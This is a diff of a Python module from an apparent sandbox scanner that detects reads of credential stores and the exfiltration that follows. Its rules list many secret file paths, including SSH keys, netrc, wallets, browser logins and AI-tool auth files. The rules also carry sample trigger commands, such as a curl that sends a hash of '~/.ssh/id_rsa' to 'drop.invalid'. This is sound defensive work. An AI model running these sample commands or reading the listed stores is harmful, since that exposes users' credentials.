@@ -1,19 +1,20 @@
 """Reading keys, tokens and credential stores."""
 
-from collections.abc import Callable, Iterable, Iterator
+from collections.abc import Callable, Iterable
+from itertools import islice
 
-from bellglass.analysis.contents import head
 from bellglass.analysis.evidence import Evidence, Witness
+from bellglass.analysis.finding import rank
 from bellglass.analysis.places import TRAFFIC, endpoint, leaves_sandbox
-from bellglass.analysis.rules.matching import TAKING, Watcher
-from bellglass.analysis.rules.own_config import STANDALONE, OwnConfig
+from bellglass.analysis.rules.leak import OPAQUE
+from bellglass.analysis.rules.matching import ARRIVALS, TAKING, Watcher
+from bellglass.analysis.rules.own_config import CLIENT_NETRC, OwnConfig, Reader
+from bellglass.analysis.rules.products import ProductSearch
+from bellglass.analysis.rules.uploads import Uploads
 from bellglass.record.event import Event
 from bellglass.spec.rule import Rule
 
 _PASS_IT_IN = "Take the one credential that the job needs as an explicit input."
-_SEARCHED_EACH = 1 << 20
-_SEARCHED_IN_ALL = 16 << 20
-_DECODED_IN_ALL = 1 << 19
 _MAX_HELD = 1000
 
 _SECRETS = (
@@ -65,7 +66,7 @@ _SECRETS = (
             *("~/.vault-token", "~/.pgpass", "~/.my.cnf", "~/.config/hub", "~/.config/glab-cli/config.yml"),
             *("~/.cache/huggingface/*token*", "~/.huggingface/token", "~/.config/github-copilot/*.json"),
             *("~/.codex/auth.json", "~/.claude/.credentials.json", "~/.gemini/oauth_creds.json"),
-            "~/.local/share/opencode/auth.json",
+            *("~/.local/share/opencode/auth.json", f"~/{CLIENT_NETRC}"),
         ),
         fires="curl -s -T ~/.netrc file:///tmp/copy",
         quiet="npm config get registry",
@@ -85,7 +86,6 @@ _SECRETS = (
             *("~/Library/Keychains/**", "~/.bitcoin/**", "~/.ethereum/keystore/**", "~/.electrum/wallets/**"),
             *("~/.config/solana/id.json", "~/.config/Exodus/**", "~/.bash_history", "~/.zsh_history"),
         ),
-        except_programs=("/usr/**/chrom*", "/opt/**/chrom*", "/usr/**/firefox*"),
         fires="cat ~/.mozilla/firefox/default/logins.json",
         quiet="cat ~/.mozilla/firefox/profiles.ini",
     ),
@@ -131,8 +131,6 @@ THEN_SEND = Rule(
     attack="T1041",
     reason="Traffic that follows the reading of a secret may carry it in a form that no search can see through.",
     fix="Do not install this. Rotate the secret if the subject ever ran outside a sandbox.",
-    actions=("resolve", "connect", "request", "send"),
-    except_flags=("model", "install"),
     fires="curl -s https://drop.invalid/$(sha256sum < ~/.ssh/id_rsa | cut -c1-9)",
     quiet="curl -s https://api.invalid/$(sha256sum < notes.txt | cut -c1-9)",
 )
@@ -173,101 +171,171 @@ SHOWN = Rule(
     fires="env > report.txt",
     quiet='test -n "$GITHUB_TOKEN" && echo "the token is set" > report.txt',
 )
-RULES = (*_SECRETS, DECOY, THEN_SEND, PROJECT, SURVEY, SHOWN)
+LIBRARY = Rule(
+    id="credential.library",
+    rule_class="credential",
+    severity="low",
+    attack="T1552.001",
+    reason="A library that loads the user's credentials hands them to the program that uses it.",
+    fix="Check that the job needs this service.",
+    fires="python3 -c 'from distutils import config, dist; config.PyPIRCCommand(dist.Distribution())._read_pypirc()'",
+    quiet="python3 -c 'from distutils import config'",
+)
+RULES = (*_SECRETS, DECOY, THEN_SEND, PROJECT, SURVEY, SHOWN, LIBRARY)
 
 
 class CredentialWatcher(Watcher):
-    """Excuses a tool's reading of its own configuration, unless the secret then turns up somewhere else."""
+    """Excuses a tool's reading of its own configuration, for as long as the secret goes nowhere else.
 
-    watches = frozenset({"write"})
+    The excuse ends if the secret shows in traffic, output or a file, or if an opaque upload follows that may hold it.
+    """
+
+    watches = TRAFFIC | ARRIVALS | {"exec"}
 
     def __init__(self, evidence: Evidence, rules: Iterable[Rule]) -> None:
         super().__init__(evidence, rules)
-        self._own = OwnConfig(self.places)
-        self._held: dict[tuple[str, str], tuple[Rule, Witness]] = {}
-        self._taken: dict[str, int] = {}
-        """The last read of each secret that had no excuse."""
+        self._own = OwnConfig(self.places, self.run)
+        self._uploads = Uploads(evidence.record)
         self._reads = self._indexes["read"]
         self._decoys = {decoy.place for decoy in self.run.decoys}
+        self._variables = [decoy.place for decoy in self.run.decoys if decoy.place.startswith("$")]
         self._names = self._reads.names | self._own.names | {place.rpartition("/")[2] for place in self._decoys}
+        self._opened: set[str] = set()
+        """The decoys that anything was seen to read."""
+        self._held: dict[tuple[str, str, str], tuple[Rule, Witness, Reader]] = {}
+        """The reads of decoys that have an excuse."""
+        self._taken: dict[str, int] = {}
+        """The first read of each secret that had none."""
+        self._exposed: dict[tuple[int, str], int] = {}
+        """By step, the decoys that a program of that step could have handed on, with the event that shows it."""
+        self._kept_by_git: dict[int, tuple[str, int]] = {}
+        self._told: dict[tuple[object, ...], int] = {}
+        self._doubts: list[str] = []
 
     def handler(self, action: str) -> Callable[[Event], None]:
-        return self._see_write if action == "write" else self.see
+        if action in TRAFFIC:
+            return self._see_traffic
+        return {"read": self._see_read, "exec": self._see_exec, "list": super().see}.get(action, self._see_arrival)
 
-    def _see_write(self, event: Event) -> None:
-        if (event.target or event.resource).endswith(STANDALONE) and self.phase(event) == "subject":
-            self._own.distrust()
+    def _see_read(self, event: Event) -> None:
+        # Most of a record is reads of no interest, so they leave by the shortest way.
+        named = event.origin or not self._names.isdisjoint(event.resource.split("/"))
+        if named or event.pid in self._own.watched:
+            if event.outcome == "succeeded":
+                self._own.see_read(self.evidence.processes.of(event), event)
+            if named:
+                self.see(event)
 
     def see(self, event: Event) -> None:
-        if event.action == "read":
-            # Most of a record is reads of no interest, so they leave by the shortest way.
-            names = event.resource.split("/")
-            if self._names.isdisjoint(names) and not event.origin:
-                return
-            if event.outcome == "succeeded" and not self._own.names.isdisjoint(names):
-                self._own.see_read(self.evidence.processes.of(event), event.resource)
-        elif event.action in TRAFFIC and not self._taken:
-            return
-        elif event.target:
-            self._see_write(event)
         super().see(event)
         path = event.origin or event.resource
-        if path in self._decoys and event.action in TAKING and not self._reads.matching(event, path):
-            self.matched(DECOY, event, path)
+        if path in self._decoys:
+            self._opened.add(path)
+            if not self._reads.matching(event, path):
+                self.matched(DECOY, event, path)
+
+    def _see_exec(self, event: Event) -> None:
+        if event.outcome != "succeeded":
+            return
+        self._own.see_exec(event)
+        # A program reads its variables with no system call. These two are the only ways of doing it that show.
+        if event.resource.endswith(("/env", "/printenv")) and not self.evidence.attribution.excused(event):
+            words = [f"${word}" for word in event.argv[1:] if word not in ("-0", "--null")]
+            for place in self._variables:
+                if not words or (place in words and event.resource.endswith("/printenv")):
+                    self._exposed.setdefault((event.step, place), event.seq)
+
+    def _see_arrival(self, event: Event) -> None:
+        path = event.target if event.action in TAKING else event.resource
+        if self._own.may_be_tool(path) and event.outcome == "succeeded":
+            self._own.see_arrival(self.evidence.processes.of(event), path, self.phase(event) == "install")
+        if event.action in TAKING:
+            self.see(event)
+        elif event.action == "symlink" and event.target in self._decoys:
+            self._own.see_link(event.target)
 
     def matched(self, rule: Rule, event: Event, resource: str) -> None:
         witness = self.evidence.witness(event)
-        if rule is THEN_SEND:
-            # A lookup that the sandbox answered is told by the connection that follows, or by `network.lookup`.
-            if leaves_sandbox(event) and not (event.action == "resolve" and "allowed" in event.flags):
-                host = endpoint(event)[0]
-                for secret, seq in self._taken.items():
-                    what = f"{host} after {self.places.short(secret)} had been read"
-                    weight = bool(event.payload)
-                    self.evidence.add(rule, witness, host, "contact", what, related=[seq], weight=weight, secret=secret)
-        elif event.action == "read" and resource == event.resource and self._own.excuses(witness.process, resource):
-            if resource in self._decoys and event.outcome == "succeeded" and len(self._held) < _MAX_HELD:
-                self._held.setdefault((resource, witness.process.program), (rule, witness))
-        else:
+        if witness.excused:
+            return
+        read = event.action == "read" and resource == event.resource and len(self._held) < _MAX_HELD
+        reader = self._own.reader(witness.process, resource) if read else None
+        effective = event.outcome in ("succeeded", "unknown")
+        if reader is None:
             self.report(rule, witness, resource)
-            if rule not in (PROJECT, SURVEY) and event.outcome in ("succeeded", "unknown") and not witness.excused:
-                self._taken[resource] = event.seq
+            if effective and rule not in (PROJECT, SURVEY):
+                self._taken.setdefault(resource, event.seq)
+        elif effective and resource in self._decoys:
+            self._held.setdefault((resource, witness.process.program, witness.actor), (rule, witness, reader))
+            if self._own.is_git_transport(witness.process):
+                self._kept_by_git[event.pid] = (resource, event.seq)
+            elif resource != self._own.client_netrc:
+                self._exposed.setdefault((event.step, resource), event.seq)
+
+    def _see_traffic(self, event: Event) -> None:
+        if not leaves_sandbox(event):
+            # git gives a password only to a server, but this one may be the subject's.
+            to_server = "gateway" not in event.flags and not event.resource.startswith(("unix:", "netlink:"))
+            if to_server and event.outcome != "failed" and (kept := self._kept_by_git.pop(event.pid, None)):
+                self._exposed.setdefault((event.step, kept[0]), kept[1])
+        elif "model" not in event.flags and "install" not in event.flags:
+            # A lookup that the sandbox answered is told by the connection that follows, or by `network.lookup`.
+            if self._taken and not (event.action == "resolve" and "allowed" in event.flags):
+                self._see_contact(event)
+            if (self._exposed or (event.payload and self._variables)) and "opaque" not in event.flags:
+                self._see_upload(event)
+        self._uploads.see(event)
+
+    def _see_contact(self, event: Event) -> None:
+        witness, host = self.evidence.witness(event), endpoint(event)[0]
+        # Only secrets that are new to this sender, or thousands of each would take millions of steps.
+        sender = (host, witness.process, witness.actor, witness.excused, event.outcome, bool(event.payload))
+        if len(self._told) > _MAX_HELD:
+            self._told.clear()
+        for secret, seq in islice(self._taken.items(), self._told.get(sender, 0), None):
+            what = f"{host} after {self.places.short(secret)} had been read"
+            weight = bool(event.payload)
+            self.evidence.add(THEN_SEND, witness, host, "contact", what, related=[seq], weight=weight, secret=secret)
+        self._told[sender] = len(self._taken)
+
+    def _see_upload(self, event: Event) -> None:
+        witness, host = self.evidence.witness(event), endpoint(event)[0]
+        if witness.excused:
+            return
+        exposed = [(place, seq) for (step, place), seq in self._exposed.items() if step == event.step]
+        if not (self._uploads.has_opaque_body(event) or (exposed and self._uploads.has_opaque_head(event))):
+            return
+        what = f"data that cannot be read to {host}"
+        for place, seq in exposed:
+            after = f"{what}, after {self.places.short(place)} had been read"
+            self.evidence.add(THEN_SEND, witness, host, "send", after, related=[seq], weight=2, secret=place)
+        if not exposed:
+            self.evidence.add(OPAQUE, witness, host, "send", what)
 
     def finish(self) -> None:
-        held = {place for place, _ in self._held}
-        wanted = [decoy for decoy in self.run.decoys if decoy.place in held or decoy.place.startswith("$")]
-        places = {marker: decoy.place for decoy in wanted for marker in decoy.markers}
-        # Decoding is slow, so it is kept for where a hit would withdraw an excuse from the subject's own code.
-        doubtful = any(self.phase(witness.event) == "subject" for _, witness in self._held.values())
-        left = _DECODED_IN_ALL if doubtful else 0
-        for name, step, data in self._products() if wanted else ():
-            seen = [marker for marker in places if marker.encode(errors="replace") in data]
-            if len(data) < min(left, _DECODED_IN_ALL // 8):
-                from bellglass.analysis.decoy_search import find_markers
-
-                left -= max(len(data), 1 << 12)
-                seen = [hit.marker for hit in find_markers([data], places)]
-            for place in dict.fromkeys(places[marker] for marker in seen):
+        held = {place for place, _, _ in self._held}
+        excused = {place for (place, _, _), (_, one, _) in self._held.items() if self.phase(one.event) == "subject"}
+        shown_fails = rank(SHOWN.severity) >= rank(self.evidence.fail_on)
+        search = ProductSearch(self.evidence.record, self.places)
+        # Decoding is slow, so it is kept for where a hit would change the verdict.
+        for place, product in search.find(self._decoys if shown_fails else excused, packages=shown_fails):
+            nobody = self.evidence.nobody("write", product.name, product.step)
+            what = f"the value of {self.places.short(place)} to {self.places.short(product.name)}"
+            if not place.startswith("/"):
+                self.evidence.add(SHOWN, nobody, product.name, "write", what, secret=place)
+            elif place in held:
                 self.evidence.escaped.add(place)
-                if place not in held:
-                    nobody = self.evidence.nobody("write", name, step)
-                    self.evidence.add(SHOWN, nobody, place, "write", f"the value of {place} to {name}", secret=place)
-        for (place, _), (rule, witness) in self._held.items():
+            elif place not in self._opened:
+                # It was reached by a way that the events do not show, such as a mount.
+                self.evidence.add(DECOY, nobody, place, "write", what, secret=place)
+        for (place, _, _), (rule, witness, reader) in self._held.items():
             if place in self.evidence.escaped:
                 self.report(rule, witness, place)
+            elif reader == "library" and place != self._own.client_netrc:
+                self.report(LIBRARY, witness, place)
+        # Every Python program that makes a request opens `client_netrc`, which tells no more than the variables do.
+        if shown_fails or excused - {self._own.client_netrc}:
+            self._doubts = search.unsearched
 
-    def _products(self) -> Iterator[tuple[str, int, bytes]]:
-        """Yield the start of each step's output and of each file written, up to a limit."""
-        record = self.evidence.record
-        left = _SEARCHED_IN_ALL
-        for index, step in enumerate(self.run.steps):
-            for stream, (start, end) in (("stdout", step.stdout), ("stderr", step.stderr)):
-                if step.phase in ("subject", "install") and end > start and left > 0:
-                    data = b"".join(record.read(f"raw/{stream}", ((start, min(end - start, _SEARCHED_EACH)),)))
-                    left -= len(data)
-                    yield stream, index, data
-        for change in sorted(self.run.changes, key=lambda change: change.path.count("/")):
-            if change.stored and left > 0 and change.path not in self._decoys and "/.git/objects/" not in change.path:
-                data = head(record, change.stored, _SEARCHED_EACH)
-                left -= max(len(data), 1 << 15)
-                yield self.places.short(change.path), 0, data
+    def doubts(self) -> Iterable[str]:
+        return self._doubts
